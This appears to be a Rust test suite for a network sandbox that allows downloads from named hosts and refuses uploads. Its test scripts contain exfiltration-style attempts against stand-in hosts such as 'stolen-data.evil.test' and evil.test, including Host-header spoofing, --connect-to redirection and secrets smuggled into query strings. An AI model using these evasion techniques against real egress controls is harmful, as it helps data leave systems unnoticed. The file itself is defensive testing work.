//! Downloads work, uploads do not, and each refusal names the flag that lifts it.

use super::*;

#[test]
fn every_client_can_download_from_a_code_host_and_none_can_upload() {
    const SCRIPT: &str = r#"
        for url in https://github.com/echo/curl http://github.com/echo/plain; do
            curl -so /dev/null -w '%{http_code} ' $url; curl -so /dev/null -w '%{http_code}\n' -d x $url
        done
        wget -qO /dev/null https://github.com/echo/wget && echo wget
        python3 -c '
import urllib.request as web, urllib.error
print(web.urlopen("https://github.com/echo/python").status, end=" ")
try: web.urlopen("https://github.com/echo", b"x")
except urllib.error.HTTPError as error: print(error.code)'
        node -e '(async () => {
            const status = async (more) => (await fetch("https://github.com/echo/node", more)).status;
            console.log(await status(), await status({ method: "PUT", body: "x" }));
        })()'"#;
    for world in worlds().map(|world| world.using(&["node"])) {
        let outcome = world.sh(STRICT, SCRIPT).exits(77);
        let outcome = outcome.prints_exactly("200 403\n200 403\nwget\n200 403\n200 403\n");
        let got = ["curl", "plain", "wget", "python", "node"];
        assert_eq!(requests(&world), got.map(|it| format!("GET github.com /echo/{it}")));
        assert_refused(&world, "github.com", "upload");
        let post = ["curl", "-sfd", "x", "https://github.com/echo"];
        world.run(&advice(&outcome, "github.com"), &post).succeeds().prints("POST");
    }
}

#[test]
fn a_program_without_the_variables_still_trusts_the_run() {
    let command = ["env", "-i", "/usr/bin/curl", "-sSf", "https://github.com/echo"];
    world().run(STRICT, &command).succeeds().prints("GET");
}

#[test]
fn a_host_is_reached_by_ipv6_on_both_sides() {
    for world in worlds() {
        world.write(world.net("dns/github.com"), "fd77::2");
        let script = "curl -6sSf https://github.com/bytes/3000000 | wc -c
            curl -sSf 'https://[fd77::2]/bytes/7' | wc -c";
        let flags = ["--strict", "--download-host", "fd77::2"];
        world.sh(&flags, script).succeeds().prints_exactly("3000000\n7\n");
    }
}

#[test]
fn git_clones_and_cannot_push() {
    for world in worlds() {
        serve_repository(&world);
        world.run(STRICT, &["git", "clone", "-q", "https://github.com/a.git", "."]).succeeds();
        assert_eq!(world.read("hello"), "hi\n");
        let push = ["git", "push", "origin", "HEAD:new"];
        let outcome = world.run(GUARDED, &push).fails().says("remote: fusejail: ");
        assert_refused(&world, "github.com", "upload");
        assert!(!world.exists(world.net("git/a.git/refs/heads/new")));
        world.run(&advice(&outcome, "github.com"), &push).succeeds();
        assert!(world.exists(world.net("git/a.git/refs/heads/new")));
    }
}

#[test]
fn a_lookup_sends_nothing_and_a_database_on_the_host_is_refused() {
    const SCRIPT: &str = "getent hosts stolen-data.evil.test >/dev/null
        curl -sf https://localhost:5432/echo/database; curl -sf https://evil.test/echo/web";
    for world in worlds() {
        let _database = world.serve_locally(5432);
        let outcome = world.sh(GUARDED, SCRIPT).fails().prints_exactly("");
        let outcome = outcome.says_in_one_line(&["lookup", "stolen-data.evil.test", "allow with"]);
        assert!(world.heard("dns").is_empty() && requests(&world).is_empty());
        assert_refused(&world, "stolen-data.evil.test", "name-lookup");
        assert_refused(&world, "localhost", "unlisted-host");
        let flags = [advice(&outcome, "localhost"), advice(&outcome, " evil.test")].concat();
        assert_eq!(flags, ["--allow-host", "localhost:5432", "--download-host", "evil.test"]);
        world.sh(&flags, SCRIPT).succeeds().prints("/echo/database").prints("/echo/web");
    }
}

#[test]
fn only_a_plain_download_from_the_host_that_was_named_gets_through() {
    const SCRIPT: &str = r#"
        try() { curl -so /dev/null -w '%{http_code} ' "$@"; }
        try -X GET -d x https://github.com/echo
        try -H 'Upgrade: websocket' -H 'Connection: upgrade' https://github.com/upgrade
        try -H 'X-HTTP-Method-Override: DELETE' https://github.com/echo
        try -H "X-Data: $(printf %017000d 0)" https://github.com/echo
        try -H 'Host: evil.test' https://github.com/echo
        try --connect-to evil.test:443:github.com:443 https://evil.test/echo
        try --connect-to evil.test:443:mine.test:443 https://evil.test/echo
        try -L 'https://github.com/redirect?https://evil.test/echo'
        try 'https://github.com/echo?private=words' -H 'X-Private: words'"#;
    let world = world();
    let outcome = world.sh(&["--allow-host", "mine.test"], SCRIPT).succeeds();
    outcome.prints_exactly("403 403 403 403 403 000 000 302 200 ");
    assert_eq!(requests(&world).len(), 2);
    assert_refused(&world, "github.com", "too-much-sent");
    assert_refused(&world, "mine.test", "wrong-name");
    assert!(connections(&world).iter().all(|it| !it.to_string().contains("words")));
}

#[test]
fn a_wildcard_or_built_in_name_cannot_lead_to_this_machine() {
    let world = world();
    let _service = world.serve_locally(8443);
    world.write(world.net("dns/loop.any.test"), "127.0.0.1");
    world.write(world.net("dns/github.com"), "10.77.0.1");
    let script = "curl -sf https://far.any.test/echo/far; curl -sf https://github.com/echo
        curl -sfk https://loop.any.test:8443/echo/near";
    let flags = ["--allow-host", "*.any.test", "--allow-host", "*.any.test:8443"];
    world.sh(&flags, script).fails().prints("/echo/far").never_shows("/echo/near");
    assert_refused(&world, "loop.any.test", "local-address");
    assert_refused(&world, "github.com", "local-address");
    world.sh(&["--allow-host", "loop.any.test:8443"], script).succeeds().prints("/echo/near");
}

#[test]
fn a_tool_that_pins_its_certificates_is_told_of_allow_host() {
    let world = world();
    world.write("pinned.crt", world.read(world.net("authority.pem")));
    let script = "curl -sf --cacert pinned.crt https://github.com/echo || true";
    let outcome = world.sh(GUARDED, script).succeeds().prints_exactly("").says("pins its own");
    assert_eq!(advice(&outcome, "github.com"), ["--allow-host", "github.com"]);
    world.sh(&advice(&outcome, "github.com"), script).succeeds().prints("GET");
}

#[test]
fn a_server_that_the_user_does_not_trust_is_not_spoken_to() {
    let world = world();
    let run = world.run(GUARDED, &["curl", "-skf", "https://github.com/echo"]);
    let outcome = run.env("SSL_CERT_FILE", "").fails();
    outcome.says_in_one_line(&["failed", "github.com:443", "certificate"]);
    assert!(requests(&world).is_empty());
}

#[test]
fn the_users_proxy_is_used_outside_with_its_login() {
    let mut world = world();
    world.set_env("HTTPS_PROXY", "http://me:hunter2@10.77.0.2:3128");
    world.set_env("http_proxy", "http://me:hunter2@10.77.0.2:3128");
    world.set_env("NO_PROXY", "gitlab.com, codeberg.org:443");
    let script = "env; for url in https://github.com https://mine.test https://gitlab.com https://codeberg.org http://github.com; do
        curl -sSf $url/echo || exit; done";
    let outcome = world.sh(&["--strict", "--allow-host", "mine.test"], script).succeeds();
    outcome.prints("from the proxy").never_shows("hunter2");
    let heard = world.heard("proxy");
    let hosts = Vec::from_iter(heard.iter().map(|it| &it["host"]));
    assert_eq!(hosts, ["github.com:443", "mine.test:443", "http://github.com:80/echo"]);
    assert!(heard.iter().all(|it| it["login"] == "Basic bWU6aHVudGVyMg=="));
}

#[test]
fn telemetry_is_refused_and_logged_without_a_word() {
    let world = world();
    let script = "curl -sd x https://telemetry.nextjs.org/echo; echo status $?";
    let outcome = world.sh(STRICT, script).terminal().wait().exited(0).prints("status 7");
    outcome.never_shows("denied").never_shows("wants to");
    assert_refused(&world, "telemetry.nextjs.org", "telemetry");
    world.sh(&["--allow-host", "telemetry.nextjs.org"], script).succeeds().prints("POST");
}

#[test]
fn a_dev_server_answers_on_the_host_with_its_websocket() {
    const CLIENT: &str = r#"
        console.log(await (await fetch("http://localhost:5173/")).text());
        const socket = new WebSocket("ws://localhost:5173/", "vite-hmr");
        socket.onmessage = ({ data }) => { console.log(data); process.exit(); };"#;
    for world in worlds().map(|world| world.using(&["node", "vite"])) {
        world.write("index.html", "<p>in the jail</p>");
        let mut server = world.run(GUARDED, &["vite"]).env("NO_COLOR", "1").spawn();
        server.expect("localhost:5173");
        let client = world.command("node").args(["--input-type=module", "-e", CLIENT]);
        client.succeeds().prints("in the jail").prints("connected");
    }
}

#[test]
fn of_two_names_for_one_address_the_one_in_the_request_is_advised() {
    let world = world();
    for scheme in ["https", "http"] {
        let script = format!("curl -sf {scheme}://alias.test/echo");
        let outcome = world.sh(&["--download-host", "listed.test"], &script).fails();
        let advised = advice(&outcome, "alias.test");
        assert_eq!(advised, ["--download-host", "alias.test"]);
        world.sh(&advised, &script).succeeds();
    }
}
